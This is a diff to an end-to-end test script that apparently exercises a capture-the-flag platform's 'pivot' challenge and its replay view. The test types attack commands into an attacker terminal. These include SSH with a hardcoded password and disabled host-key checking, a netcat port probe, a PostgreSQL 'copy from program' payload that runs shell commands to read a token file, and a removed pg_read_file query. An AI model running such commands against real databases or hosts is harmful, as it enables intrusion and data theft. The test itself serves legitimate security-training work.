@@ -10,11 +10,11 @@ export const challenge: Scene = async (stage) => {
   await button(page, 'Start').click();
   await trustIfAsked(page);
   await expect(runStatus(page)).toHaveText(/Running|Failed|Kept up/);
-  await enter(page, 'attacker', 'export PGPASSWORD=tide-table-47');
   const ssh = 'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10';
+  await enter(page, 'attacker', 'nc -zvw1 10.80.20.10 22', /timed out/);
   await takeSecret(page, 'web-login', `${ssh} 'cat flag.txt; echo'`);
-  const read = "select pg_read_file('/srv/exports/master-card.txt')";
-  await takeSecret(page, 'gift-cards', `psql -At -h 10.80.20.10 -U shop -c "${read}"`);
+  const run = "create temp table t (l text); copy t from program 'cat ../../token'; table t";
+  await takeSecret(page, 'db-shell', `${ssh} psql -Atq -h 10.80.20.10 -U shop <<<"${run}"`);
   await shoot('play');
   await button(page, 'Finish and score').click();
   await page.getByText('Record sealed').waitFor();
@@ -24,10 +24,10 @@ export const challenge: Scene = async (stage) => {
   await shoot('review');
   await button(
     page.getByRole('region', { name: 'Score of pivot' }),
-    'Trace gift-cards in Replay',
+    'Trace db-shell in Replay',
   ).click();
-  await page.locator('[data-testid=packet-row][aria-current]').waitFor();
-  await page.getByTestId('fact-packet').first().waitFor();
-  await page.getByTestId('hex').locator('mark').first().waitFor();
+  await page.getByTestId('step-file').click();
+  await page.locator('[data-testid=process-row][aria-current]').waitFor();
+  await page.getByRole('region', { name: 'Process detail' }).getByText('Opened').waitFor();
   await shoot('replay-goal');
 };
